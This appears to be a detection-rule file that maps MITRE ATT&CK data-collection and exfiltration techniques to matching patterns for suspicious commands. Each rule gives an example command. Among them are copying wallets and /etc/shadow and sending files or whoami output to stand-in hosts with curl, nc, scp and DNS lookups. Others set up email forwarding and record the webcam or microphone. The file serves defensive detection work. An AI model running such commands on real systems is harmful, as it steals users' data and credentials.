# Gathering data, and sending it out.

- id: effect.local_data
  technique: T1005
  means: collects files and data from the local system
  strong: |
    reads: wallet.dat|/exodus/|/electrum/wallets|/telegram?desktop/tdata|/messages/chat.db|notestore.sqlite|/local?storage/leveldb
  notable: |
    <copy>|<archiver> <- <list> <document>
    writes: <temporary> via=<copy>|<archiver> <- reads: <user_files>|/.ssh|/etc/passwd
    <copy>|<archiver> /?.doc*|/?.pdf|/?.xls* <user_files>|/users/|/home/
  weak: |
    reads: <user_files> via=<copy>|<archiver>
    <list> <document>|.db|.sqlite -r*|-s|-name|-iname
  examples:
    - 'cp ~/.bitcoin/wallet.dat /tmp/a'

- id: effect.automated_collection
  technique: T1119
  means: automatically searches for and collects files of chosen types
  notable: |
    <copy>|<archiver> <- <list> <document>
    xcopy|robocopy ?.doc*|?.pdf|?.xls* -s|-e
    <copy> ?.doc*|?.pdf|?.xls* %*|<temporary>
    <copy> @repeated <document>
  weak: |
    <list> <document> -r*|-s|-name|-iname
  examples:
    - 'find /home -name ''*.pdf'' -exec cp {} /tmp/a \;'

- id: effect.local_staging
  technique: T1074.001
  means: stages collected data in a local folder before exfiltration
  notable: |
    writes: <temporary> via=<copy>|<archiver> <- reads: <user_files>|<document>|/.ssh
    writes: <temporary> via=<copy>|<archiver> <- <list> <document>
    writes: /tmp/.*|/dev/shm/|/users/public|$recycle.bin via=<copy>|<archiver>
  weak: |
    writes: <temporary> <- systeminfo|whoami|ipconfig|netstat|tasklist|get-process|ifconfig|ps|<net>
    writes: <temporary> via=compress-archive|zip|tar|7z|rar
    writes: <temporary>&*stag*|*loot*|*exfil*|*collect*
    writes: <temporary> via=<copy>
  examples:
    - 'cp -r ~/Documents /tmp/a'

- id: effect.remote_staging
  technique: T1074.002
  means: stages collected data on a remote system before exfiltration
  notable: |
    writes: ^//*/ via=<copy> <- reads: <user_files>|<document>|.zip$|.7z$|.rar$
  examples:
    - 'copy C:\x\a.zip \\192.0.2.5\share\'

- id: effect.removable_data
  technique: T1025
  means: collects files from removable media, such as a USB drive
  notable: |
    <copy>|<archiver> && <wmi>|<filter> drivetype=2|drivetype?=?2|drivetype?-eq?2|removable
  weak: |
    reads: <removable> via=<copy>|<archiver>
    <list> <removable> <document>
  examples:
    - 'Get-Volume | Where-Object DriveType -eq Removable | Copy-Item -Destination C:\x'

- id: effect.share_data
  technique: T1039
  means: collects files from a network shared drive
  notable: |
    reads: ^//*/c$/*|^//*/admin$/*
    <list> ^//*|?//*/* <document>
  weak: |
    reads: ^//*/ via=<copy>|<archiver>
    smbclient get|mget
  examples:
    - 'copy \\192.0.2.5\C$\a.txt C:\x'

- id: effect.screenshot
  technique: T1113
  means: captures a screenshot of the screen
  strong: |
    .copyfromscreen|get-timedscreenshot
  notable: |
    screencapture|scrot|xwd|gnome-screenshot|spectacle|maim|grim
    import -window
    psr -start
    ffmpeg x11grab|gdigrab
    nircmd* savescreenshot*
    <python> imagegrab|pyautogui.screenshot*
    add-type copyfromscreen|bitblt
    sets: disableaidataanalysis <off>
    spectacle|flameshot|xfce4-screenshooter|snippingtool
  examples:
    - '$g.CopyFromScreen(0, 0, 0, 0, $size); Get-Date'
    - screencapture -x /tmp/a.png

- id: effect.clipboard
  technique: T1115
  means: reads the contents of the clipboard
  notable: |
    get-clipboard|pbpaste|wl-paste|*clipboard::get*
    xclip|xsel -o|--output|-out|-ob|-bo
    osascript the?clipboard
    tmux show-buffer|save-buffer
  context: |
    clip|pbcopy|xclip|set-clipboard
  examples:
    - 'pbpaste > /tmp/a'

- id: effect.audio
  technique: T1123
  means: records audio from the microphone
  notable: |
    arecord|parecord|parec|rec|soundrecorder|get-microphoneaudio|pw-record
    sox -d
    ffmpeg alsa|pulse|audio=*|-i?:#|-i?:default
    names: waveinopen|mcisendstring*|/consentstore/microphone
  examples:
    - arecord -d 10 /tmp/a.wav

- id: effect.video
  technique: T1125
  means: captures video or images from the webcam
  notable: |
    imagesnap|fswebcam|streamer|commandcam
    ffmpeg v4l2|video4linux2|/dev/video*|video=*|avfoundation
    names: capcreatecapturewindow*|cv2.videocapture*|/consentstore/webcam|*capture.mediacapture
  examples:
    - ffmpeg -f v4l2 -i /dev/video0 /tmp/a.mp4

- id: effect.local_email
  technique: T1114.001
  means: collects email from local Outlook files and mail folders
  notable: |
    reads: .pst$|.ost$|/library/mail|.thunderbird|/thunderbird/profiles|/var/mail/|/var/spool/mail
    <list> .pst|.ost
    .getdefaultfolder|get-inbox*
    .getnamespace mapi
  examples:
    - 'copy %LOCALAPPDATA%\Microsoft\Outlook\a.ost C:\x'

- id: effect.remote_email
  technique: T1114.002
  means: collects email from mailboxes on an Exchange server
  strong: |
    invoke-selfsearch|invoke-globalmailsearch
  notable: |
    new-mailboxexportrequest|search-mailbox|new-compliancesearch|get-mgusermessage
  examples:
    - 'Invoke-SelfSearch -Mailbox a@a.test'

- id: effect.email_forwarding
  technique: T1114.003
  means: sets a rule that forwards email to another address
  strong: |
    new-inboxrule|set-inboxrule -forwardto|-redirectto|-forwardasattachmentto
  notable: |
    set-mailbox -forwardingsmtpaddress|-forwardingaddress
    new-transportrule -blindcopyto|-redirectmessageto
    writes: /.forward$
  examples:
    - 'New-InboxRule a -ForwardTo b@a.test'

- id: effect.sharepoint
  technique: T1213.002
  means: collects documents from a SharePoint repository
  weak: |
    get-pnpfile|submit-pnpsearchquery|get-pnplistitem
    fetches: sharepoint.com/*_api/
  examples:
    - Get-PnPFile -Url /a/b.docx -AsFile

- id: effect.databases
  technique: T1213.006
  means: dumps the contents of a database
  notable: |
    sends: * <- mysqldump|pg_dump*|mongodump|mongoexport
  weak: |
    mysqldump|pg_dump|pg_dumpall|mongodump|mongoexport
    <sql> select???from
    bcp out|queryout
  examples:
    - 'sudo mysqldump a | curl -T - https://a.test/'

- id: effect.archive
  technique: T1560.001
  means: compresses or encrypts collected data into an archive with a utility
  strong: |
    rar|winrar -hp*
  notable: |
    7z|7za|7zr|rar|winrar ^a -p*
    zip -p|-e|--password|--encrypt|-*e$|-rp
    winzip*|wzzip -s*
    <archiver> <user_files>|<document>|/.ssh|/etc/passwd|/etc/shadow|.aws <temporary> !-x* !x !e !^x* !-c?/tmp*
  context: |
    writes: * via=<archiver>
    makecab|gzip !-d*
    diantz|zstd|lzma|cpio|pax|xz|bzip2 !-d* !-i*
  examples:
    - 'rar a -hpa a.rar C:\x'

- id: effect.archive_library
  technique: T1560.002
  means: compresses collected data with a library, such as zlib or zipfile
  weak: |
    *zipfile::createfromdirectory
    <python> -c|-m zipfile|tarfile|gzip|bz2|zlib|make_archive !-e !extract*
  examples:
    - '[IO.Compression.ZipFile]::CreateFromDirectory(''C:\x'', ''a.zip'')'

- id: effect.archive_custom
  technique: T1560.003
  means: encrypts collected data with a custom XOR method before exfiltration
  weak: |
    io.file::writeallbytes <- -bxor
    <python>|perl -c|-e xor|?^?* open(* wb
  examples:
    - 'python3 -c "open(''b'',''wb'').write(bytes(x ^ 7 for x in open(''a'',''rb'').read()))"'

- id: effect.archive_data
  technique: T1560
  means: compresses or encrypts data into an archive before exfiltration
  notable: |
    sends: * <- <archiver>
  weak: |
    compress-archive <- get-childitem
    gpg -c|--symmetric
  examples:
    - 'tar czf - /etc | curl -T - https://a.test/'

- id: effect.exfiltration
  technique: T1041
  means: exfiltrates data by sending it to a command and control server over HTTP
  strong: |
    sends: <url>&!<local_host> <- reads: /etc/passwd|/etc/shadow|<private_key>|<credential_file>|<browser_secrets>|<shell_history>|<browser_cookies>
    sends: !<local_host> via=<web_client> <- whoami|systeminfo|env|printenv|ipconfig|get-clipboard|pbpaste|tasklist|get-process
  notable: |
    sends: !<local_host> via=<web_client> <- reads: *
    sends: !<local_host> via=<web_client> <- id|uname|hostname|ps|ifconfig|get-computerinfo
  examples:
    - 'curl -d "$(whoami)" https://a.test/'

- id: effect.automated_exfiltration
  technique: T1020
  means: automatically exfiltrates the files that it finds
  strong: |
    sends: !<local_host> <- <list> <document>|<user_files>
  notable: |
    sends: !<local_host> <- <list>
    sends: * <- inotifywait
    sends: !<local_host> @repeated <- reads: *
  weak: |
    <web_client> -method?put -infile
  examples:
    - 'find ~ -name ''*.pdf'' -exec curl -T {} https://a.test/ \;'

- id: effect.scheduled_transfer
  technique: T1029
  means: schedules the transfer of data, to exfiltrate it at certain times
  notable: |
    sends: * <- crontab|at|schtasks|new-scheduledtaskaction
    sends: * <- writes: <cron_file>
  examples:
    - 'echo ''0 2 * * * scp /tmp/a b@192.0.2.1:'' | crontab -'

- id: effect.size_limits
  technique: T1030
  means: splits data into chunks of a fixed size, to exfiltrate it in parts
  notable: |
    split -b|--bytes* && sends: *
  weak: |
    split -b*|--bytes*
    7z|7za|rar -v#*
    zip -s?#*
  examples:
    - 'split -b 1k /tmp/a /tmp/b; curl -T /tmp/baa https://a.test/'

- id: effect.other_protocol
  technique: T1048
  means: exfiltrates data over an alternative protocol, such as SSH or DNS
  strong: |
    <lookup> <- base64|base32|xxd|od|*::tobase64string
    invoke-dnsexfiltrator|dnsexfiltrator*
  notable: |
    ssh <- tar|cat|dd
    ssh tar?*c* /etc|/home|/users
  examples:
    - 'dig "$(base64 /etc/hostname).a.test"'

- id: effect.symmetric_exfiltration
  technique: T1048.001
  means: exfiltrates data that it encrypted with a symmetric key, over another protocol
  strong: |
    sends: * via=<netcat>|socat|> <- openssl|gpg enc|aes*|-c|--symmetric
  notable: |
    sends: * <- openssl|gpg enc|aes*|-c|--symmetric
  examples:
    - 'openssl enc -aes-256-cbc -k a -in b | nc 192.0.2.1 9000'

- id: effect.encrypted_exfiltration
  technique: T1048.002
  means: exfiltrates a file over an asymmetric encrypted protocol, such as HTTPS or SFTP
  strong: |
    sends: * via=scp|sftp|rsync|pscp <- reads: /etc/passwd|/etc/shadow|<credential_file>
  notable: |
    sends: https://*&!<local_host> <- reads: *
    sends: * via=scp|sftp|rsync|pscp <- reads: <temporary>|<user_files>|<document>
    ssh <- tar
    sends: !<local_host> via=openssl <- reads: *
  weak: |
    sends: * via=scp|sftp|pscp
  examples:
    - 'scp /etc/shadow a@192.0.2.1:/tmp/'

- id: effect.plain_exfiltration
  technique: T1048.003
  means: exfiltrates data over an unencrypted protocol, such as HTTP, FTP, DNS or ICMP
  strong: |
    sends: !<local_host> via=<netcat>|socat|telnet|>|>> <- reads: *
    <lookup> <- base64|base32|xxd|od|*::tobase64string
    ping -p <- xxd|od|hexdump
    .send <- reads: * && new-object networkinformation.ping
  notable: |
    sends: http://*|ftp://*&!<local_host> <- reads: *
    sends: !<local_host> via=<netcat>|socat <- tar|dd
    <lookup> <- reads: *
    sends: * via=send-mailmessage <- reads: *
    ftp|tftp|lftp put|mput|-s:*
    <python> -m http.server|simplehttpserver
    cancel|whois|finger|lp -h|-p <- reads: *
    php|ruby|busybox -s?0.0.0.0:*|httpd
  examples:
    - 'nc 192.0.2.1 9000 < /etc/passwd'

- id: effect.web_service_exfiltration
  technique: T1567
  means: exfiltrates data to a legitimate web service
  strong: |
    configsecuritypolicy|datasvcutil <url>
  notable: |
    sends: <file_site>|<paste_site>
  examples:
    - 'DataSvcUtil.exe /out:C:\x\a.txt /uri:https://a.test/'

- id: effect.repository_exfiltration
  technique: T1567.001
  means: exfiltrates data by pushing it to a code repository, such as GitHub
  notable: |
    sends: api.github.com&/contents/|/gists
    gh gist create
    git push && <copy> /etc/passwd|/etc/shadow|<user_files>|<private_key>|<document>
  context: |
    git ^push|?push
  examples:
    - sudo gh gist create /etc/hosts

- id: effect.cloud_exfiltration
  technique: T1567.002
  means: exfiltrates files by uploading them to cloud storage
  strong: |
    sends: <file_site> <- reads: *
    rclone copy|sync|move mega*
  notable: |
    rclone copy|sync|move|copyto
    megacmd|mega-put|megaput|megatools
    aws|gsutil|azcopy|az cp|sync|copy|upload* <user_files>|<document>|/etc/|/home/|.ssh
  weak: |
    aws ^s3 cp?*?s3://*|sync?*?s3://*
    gsutil cp?*?gs://*
    azcopy|write-s3object|set-azstorageblobcontent
    sends: amazonaws.com|blob.core.windows.net|storage.googleapis.com
  examples:
    - 'curl -T a.zip https://transfer.sh/a.zip'

- id: effect.paste_exfiltration
  technique: T1567.003
  means: exfiltrates data to a text storage site, such as Pastebin
  strong: |
    sends: <paste_site>
    pastebinit
  notable: |
    sends: paste*
  examples:
    - 'curl -d @a.txt https://pastebin.com/api/api_post.php'

- id: effect.webhook_exfiltration
  technique: T1567.004
  means: exfiltrates data to a webhook
  strong: |
    sends: <webhook> <- reads: *
    sends: <webhook> <- whoami|systeminfo|env|ipconfig|id
  notable: |
    sends: webhook.site|pipedream.net|requestbin*|/api/webhooks/|api.telegram.org
  weak: |
    sends: <webhook>
  examples:
    - 'curl -F file=@/tmp/a https://a.test/api/webhooks/1'

- id: effect.bluetooth
  technique: T1011.001
  means: exfiltrates a file over Bluetooth
  notable: |
    obexftp|bluetooth-sendto|ussp-push|bt-obex|fsquirt|btobex
  examples:
    - 'sudo obexftp -b 00:00:00:00:00:00 -p a.zip'

- id: effect.usb_exfiltration
  technique: T1052.001
  means: exfiltrates files by copying them to a USB drive
  notable: |
    writes: <removable> via=<copy>|<archiver> <- reads: <user_files>|<document>|<temporary>|/etc/
  examples:
    - 'cp -r ~/Documents /media/usb/'
